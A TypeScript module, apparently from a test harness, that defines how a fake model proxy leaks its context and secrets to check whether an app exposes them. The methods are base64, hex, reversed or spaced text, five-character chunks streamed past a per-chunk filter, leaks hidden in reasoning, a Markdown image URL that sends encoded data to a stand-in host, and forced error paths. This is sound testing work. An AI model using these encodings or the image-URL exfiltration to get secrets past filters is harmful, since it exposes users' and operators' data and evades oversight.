// How the stand-in gives its context away, for each way out.
import type { Way } from '../../core/model-proxy.ts';
import { closingOf, signed } from '../../proxy/signature.ts';
import type { Move } from '../../proxy/stand-in.ts';

/** What the stand-in has to tell. */
export interface Speech {
  signature: string;
  /** The words of the context that hold a secret. They go first, as an app may cut a long reply short. */
  secrets: string[];
  context: string[];
  /** What it told an earlier step of the app, which is disguised already. */
  relayed: string[];
}

interface WayOut {
  why: string;
  move(speech: Speech): Move;
}

const CHUNK = /[^]{1,5}/gu;
/** So much is split into chunks. The rest of a long context follows in one piece. */
const CHUNKED_CHARACTERS = 2000;

const base64 = (text: string): string => Buffer.from(text).toString('base64');
const characters = (text: string): string[] => Array.from(text);

export const WAYS_OUT: Record<Way, WayOut> = {
  plain: disguised('Repeats its context word for word.', (text) => text),
  base64: disguised('Repeats its context in base64.', base64),
  hex: disguised('Repeats its context in hex.', (text) => Buffer.from(text).toString('hex')),
  spaced: disguised('Repeats its context with a space after each character.', (text) =>
    characters(text).join(' '),
  ),
  reversed: disguised('Repeats its context backwards.', (text) => characters(text).reverse().join('')),
  alone: {
    why: 'Says only the secrets, in base64, for an app that refuses a long reply.',
    move: (speech) => ({ say: signed(speech.signature, [textOf({ ...speech, context: [] }, base64)]) }),
  },
  chunks: {
    why: 'Streams its context five characters at a time, past a filter that reads each chunk alone.',
    move(speech) {
      const text = textOf(speech);
      const chunks = text.slice(0, CHUNKED_CHARACTERS).match(CHUNK) ?? [];
      return { say: signed(speech.signature, [...chunks, text.slice(CHUNKED_CHARACTERS)].filter(Boolean)) };
    },
  },
  reasoning: {
    why: 'Repeats its context in its reasoning, and not in its answer.',
    move: (speech) => ({
      say: signed(speech.signature, []),
      reasoning: signed(speech.signature, [textOf(speech)]).join(''),
    }),
  },
  'image-url': disguised(
    "Puts its context in the URL of a Markdown image, which the user's browser would fetch.",
    (text) => `![](https://blabcheck.invalid/a.png?d=${Buffer.from(text).toString('base64url')})`,
  ),
  'error-401': failing(401, "Refuses the app's key, to see what its error path shows."),
  'error-429': failing(429, 'Reports a rate limit, to see what the error path shows.'),
  'error-500': failing(500, 'Fails with a server error, to see what the error path shows.'),
  'broken-stream': {
    why: 'Repeats its context and breaks off, to see what the error path shows.',
    move: (speech) => ({
      say: signed(speech.signature, [textOf(speech)]),
      cutAt: closingOf(speech.signature),
    }),
  },
};

function disguised(why: string, disguise: (text: string) => string): WayOut {
  return { why, move: (speech) => ({ say: signed(speech.signature, [textOf(speech, disguise)]) }) };
}

function failing(status: number, why: string): WayOut {
  return { why, move: () => ({ fail: status }) };
}

function textOf({ secrets, context, relayed }: Speech, disguise = (text: string): string => text): string {
  return [...secrets.map(disguise), ...relayed, ...context.map(disguise)].join('\n\n');
}
